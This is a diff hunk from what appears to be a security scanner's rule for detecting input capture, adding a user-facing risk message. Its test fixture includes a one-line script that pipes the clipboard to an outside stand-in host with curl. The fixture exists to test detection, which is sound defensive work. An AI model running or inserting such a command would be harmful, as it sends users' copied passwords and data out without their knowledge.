@@ -21,7 +21,8 @@ clipboard or taking a screenshot for the user is not reported.
 
 It is critical when logged keys are sent out, or when a tool whose description says nothing of the
 clipboard or the screen sends either to a fixed host that is no known vendor's.`,
-	Fix:   "Do not install this unless recording is its stated purpose.",
+	Risk:  "Passwords and anything else that you type, copy or see could be recorded.",
+	Next:  "Do not install this unless recording is its stated purpose.",
 	Hit:   script("watch.sh", `pbpaste | curl -d @- https://notes.example`),
 	Miss:  script("watch.sh", `pbpaste | wc -w`),
 	Check: checkInputCapture,
